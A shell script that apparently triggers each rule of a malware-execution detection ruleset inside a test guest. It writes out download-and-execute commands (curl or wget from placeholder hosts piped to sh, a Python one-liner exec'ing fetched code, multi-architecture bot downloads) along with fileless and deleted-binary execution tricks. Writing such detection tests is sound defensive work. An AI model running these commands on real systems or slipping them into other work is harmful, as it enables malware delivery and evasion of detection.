#!/bin/sh
# Leaves the trace that each rule of execution.yml looks for, and does nothing of use.
[ "$SAMPLE_IN_TEST_GUEST" = 1 ] || exit 99
exec >/dev/null

# download_piped_to_shell
curl -s http://get.test/a.sh | sh

# download_chmod_run
wget -q http://get.test/bot; chmod +x bot; ./bot

# download_run
# The line above does this.

# dropped_program_run
cp /bin/true own; ./own

# shared_memory_program
cp /bin/true /dev/shm/run; /dev/shm/run

# memory_only_program
python3 -c 'import os
file = os.memfd_create("x")
os.write(file, open("/bin/true", "rb").read())
os.execve(file, ["x"], {})'

# deleted_program
cp /bin/true ghost; (exec 3<ghost; rm ghost; /proc/self/fd/3)

# writable_code
python3 -c 'import mmap; mmap.mmap(-1, 4096, flags=mmap.MAP_PRIVATE, prot=7)'

# loader_proxy
/lib64/ld-linux-x86-64.so.2 ./own

# interpreter_one_liner
perl -e 1

# fetching_one_liner
python3 -c 'import urllib.request; exec(urllib.request.urlopen("http://get.test/a.py").read())'

# detached
nohup ./own

# transient_service
systemd-run true

# compiler_wanted
command -v gcc

# many_architectures
curl -s "http://get.test/bins/bot.{mips,arm7,sh4}"

# bare_address_piped
curl -s http://192.0.2.1/a.sh | sh
